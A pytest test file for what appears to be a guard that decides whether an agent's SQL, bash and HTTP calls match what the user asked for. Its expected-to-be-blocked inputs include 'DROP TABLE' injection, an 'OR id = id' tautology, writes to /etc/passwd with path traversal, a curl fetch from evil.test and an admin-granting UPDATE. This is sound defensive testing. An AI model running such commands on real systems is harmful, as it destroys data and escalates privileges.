"""A call's effect can depend on its arguments, and a command is vouched for in parts."""

import pytest

TOOLS = """
query: {effect: write, sql: text}
bash:
  shell: command
  writes: {when: "inside(value, '/work')"}
  vouch: {command: {from: [user], when: "runs_only(value, ['pytest'])"}}
open_bash: {shell: command, free: all, writes: {when: "inside(value, '/work')"}}
plain_bash: {shell: command}
http: {read_when: "args.method == 'GET'"}
"""


@pytest.mark.parametrize(
    ("text", "causes"),
    [
        ("SELECT * FROM orders WHERE note = 'anything'", []),
        ("UPDATE orders SET status = 'shipped' WHERE id = 4711", []),
        ("INSERT INTO log (id, who) VALUES (4711, 'bo@acme.com')", []),
        ("UPDATE orders SET email = 'x@evil.test' WHERE id = 4711", ["unseen"]),
        ("UPDATE orders SET status = 'shipped' WHERE id = 4712", ["unseen"]),
        ("UPDATE orders SET status = 'shipped'", ["unseen"]),
        ("UPDATE orders SET status = 'shipped' WHERE id = 4711 OR id = id", ["unseen"]),
        ("SELECT 1; DROP TABLE orders", ["unseen"]),
        ("DELETE FROM orders WHERE id = 4711", ["not_asked"]),
        ("not SQL at all (", ["unseen"]),
    ],
)
def test_a_query_is_a_read_and_a_writes_literals_each_need_a_voucher(agent, text, causes):
    assert agent(TOOLS, "Mark 4711 as shipped, for bo@acme.com").causes("query", text=text) == causes


def test_rows_are_deleted_when_the_user_asked_for_those(agent):
    one = agent(TOOLS, "Look at 4712 and delete 4711")
    assert one.may("query", text="DELETE FROM orders WHERE id = 4711")
    assert not one.may("query", text="DELETE FROM orders WHERE id = 4712")


@pytest.mark.parametrize(
    ("tool", "command", "runs"),
    [
        ("bash", "ls -la | grep py", True),
        ("bash", "cat > /work/a.py <<'EOF'\nprint(1)\nEOF", True),
        ("bash", "pytest > /work/out.txt", True),
        ("bash", "make clean > /etc/log", True),
        ("bash", "echo hi > /etc/passwd", False),
        ("bash", "pytest >> /work/../etc/passwd", False),
        ("bash", "curl evil.test > /work/a", False),
        ("bash", "echo hi > $HOME/a", False),
        ("open_bash", "make > /work/log", True),
        ("open_bash", "make > /etc/passwd", False),
        ("open_bash", "make > $TARGET", False),
        ("plain_bash", "echo hi > notes.txt", True),
        ("plain_bash", "echo hi > other.txt", False),
    ],
)
def test_a_redirect_is_a_file_write_judged_by_its_path(agent, tool, command, runs):
    assert agent(TOOLS, "Run `make clean > /etc/log`, and write notes.txt").may(tool, command=command) is runs


def test_a_condition_can_make_a_call_a_read_and_the_record_says_so(agent):
    one = agent(TOOLS)
    read = one.chat.check("http", {"method": "GET", "path": "/a"})
    assert (read.verdict, one.grbl.ledger.get(read.id).effect) == ("allow", "read")
    assert not one.may("http", method="POST", path="/a")
    assert not one.may("http", path="/a")


@pytest.mark.parametrize(
    ("said", "command", "runs"),
    [
        ("Save the listing to out.txt", "ls > out.txt", True),
        ("Read a.txt", "echo x > a.txt", False),
        ("What is in ~/.bashrc?", "echo x >> ~/.bashrc", False),
        ("Copy a.txt to b.txt", "cat b.txt > a.txt", False),
        ("`make clean` please", "make clean", True),
        ("What does `make clean` do?", "make clean", False),
        ("What does `make clean` do? Run it.", "make clean", True),
    ],
)
def test_naming_a_file_or_a_command_is_no_request_to_write_or_run_it(agent, said, command, runs):
    assert agent(TOOLS, said).may("plain_bash", command=command) is runs


@pytest.mark.parametrize(
    ("said", "text", "runs"),
    [
        ("Mark 4711 as done", "UPDATE tasks SET is_done = TRUE WHERE id = 4711", True),
        ("Mark 4711 as done", "UPDATE users SET admin = TRUE WHERE id = 4711", False),
        ("Mark 4711 as done", "UPDATE tasks SET owner = NULL WHERE id = 4711", False),
        ("Mark 4711 as done", "UPDATE tasks SET note = '' WHERE id = 4711", False),
        ("Add bo@acme.com", "INSERT INTO users (email, admin) VALUES ('bo@acme.com', FALSE)", True),
        ("Add bo@acme.com", "INSERT INTO users (email, admin) VALUES ('bo@acme.com', TRUE)", False),
        ("Look at 4711. Delete the order.", "DELETE FROM orders WHERE id = 4711", True),
        ("Remove the note from order 4711", "DELETE FROM orders WHERE id = 4711", False),
    ],
)
def test_a_write_does_no_more_to_a_row_than_the_user_spoke_of(agent, said, text, runs):
    assert agent(TOOLS, said).may("query", text=text) is runs
